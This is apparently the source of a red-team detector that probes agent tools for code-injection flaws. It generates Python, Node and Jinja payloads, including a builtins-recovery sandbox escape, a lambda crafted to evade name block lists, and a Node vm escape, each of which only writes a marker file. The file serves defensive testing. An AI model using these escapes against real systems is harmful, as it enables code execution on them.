"""An argument that runs as code, and gets as far as a file."""

import re
from collections.abc import Iterator

from redteam_gate.core import Act
from redteam_gate.detectors.detector import TAG, Aftermath, Argument, Attack, Detector, Proof

_INTERPRETER = re.compile(r"(\S*/)?(python[\d.]*|node) ")
# Each makes an empty file. PATH is a sum of two texts, so only code can put its name together.
_PYTHON = "(lambda:open(PATH,'a').close())()"
_PYTHON_WITH_NO_BUILTINS = (
    "(lambda:[c for c in ().__class__.__base__.__subclasses__() if c.__name__=='catch_warnings']"
    "[0].__init__.__globals__['__builtins__']['open'](PATH,'a').close())()"
)
# It uses no name but its parameter, and calls nothing by name, so lists of names let it through.
_LAMBDA = "lambda x:x.__class__.METHOD.__globals__['__builtins__']['open'](PATH,'a')"
_METHODS = ("__init__", "__getattr__", "__repr__")
"""A record's class is likely to have one of these in Python, which leads to the builtins."""
_JINJA = "{{lipsum.__globals__.__builtins__.open(PATH,'a').close()}}"
# An object's constructor leads out of a `vm` context.
_NODE = (
    "(p=>(p.getBuiltinModule||p.mainModule.require)('fs').appendFileSync(PATH,''))"
    "(globalThis.constructor.constructor('return process')())"
)
_NODE_SCRIPT = "import('fs').then(fs=>fs.appendFileSync(PATH,''))"


class CodeExecution(Detector):
    """Has an interpreter make a marker. Working out a sum is no flaw."""

    id = "code-execution"
    about = "arguments that run as code"
    cwe = 94
    agentic = "ASI05"
    remedy = "Parse the text and allow only what the tool needs, or run it in a sandbox of its own."
    idioms = {
        "python": "Use `ast.literal_eval`, or walk `ast.parse`: no `eval` or `exec` is safe.",
        "node": "Use `JSON.parse` or an expression parser: `eval`, `Function` and `vm` are unsafe.",
    }

    def blind_attacks(self, name: str) -> Iterator[Attack]:
        """Code leaves no effect until it acts, and a tool may hide its result."""
        if self.language != "node":
            # What follows `#` counts only where the value is put between quotes or in a template.
            quoted = _PYTHON.replace("'", '"')
            code = _PYTHON_WITH_NO_BUILTINS.replace("'", '"')
            yield self._attack("python", f"{code}#'+str({quoted})+'{_JINJA}", name, quote='"')
        if self.language != "python":
            code = _NODE.replace("'", '"')
            yield self._attack("node", f"{code}//'+{code}+'", name, quote='"')

    def attacks(self, argument: Argument) -> Iterator[Attack]:
        commands = (each.effect.target for each in argument.arrivals if each.effect.act is Act.RAN)
        is_in_a_command = any(map(_INTERPRETER.match, commands))
        yield from self._functions(argument)
        if not (argument.is_evaluated or is_in_a_command):
            return
        forms = {"plain python": _PYTHON, "plain node": _NODE}
        if is_in_a_command:
            forms |= {"quoted python": f'"+str({_PYTHON})+"', "quoted node": f'"+{_NODE}+"'}
        else:
            forms["python with no builtins"] = _PYTHON_WITH_NO_BUILTINS
        for label, code in forms.items():
            yield self._attack(label, code, argument.name(label))

    def scripts(self, argument: Argument, name: str) -> Iterator[Attack]:
        """The content for a file, if this argument names one that an interpreter runs."""
        ran = (each.effect for each in argument.arrivals if each.effect.act is Act.RAN)
        commands = "\n".join(effect.target for effect in ran if not effect.failed)
        if re.search(r"\b(python[\d.]*|pytest) ", commands):
            yield self._attack("python script", _PYTHON, name)
        if re.search(r"\b(node|tsx) ", commands):
            yield self._attack("node script", _NODE_SCRIPT, name)
        if re.search(r"\b(ba)?sh [^-]", commands):
            yield Attack("shell script", f"touch {self.decoys.marker_folder()}{name}\n", name)

    def proofs(self, attack: Attack, after: Aftermath) -> Iterator[Proof]:
        for effect in self.decoys.made(attack.proof, after.effects):
            yield Proof("ran as code, which made the gate's marker", effect)

    def _functions(self, argument: Argument) -> Iterator[Attack]:
        """For a tool that takes a `lambda`, or asks for one in the place of the marker."""
        marked = argument.marked
        if marked and re.search(r"\blambda \w+:", f"{argument.ordinary} {marked.result}"):
            is_aimed = argument.try_out("lambda", "lambda x:1").ending() != marked.ending()
            forms = {method: _LAMBDA.replace("METHOD", method) for method in _METHODS}
            for label, code in {"plain lambda": f"lambda x:{_PYTHON}", **forms}.items():
                yield self._attack(label, code, argument.name(label))._replace(is_aimed=is_aimed)

    def _attack(self, label: str, code: str, name: str, quote: str = "'") -> Attack:
        halves = self.decoys.marker_folder() + TAG, name.removeprefix(TAG)
        path = "+".join(f"{quote}{half}{quote}" for half in halves)
        return Attack(label, code.replace("PATH", path), name)
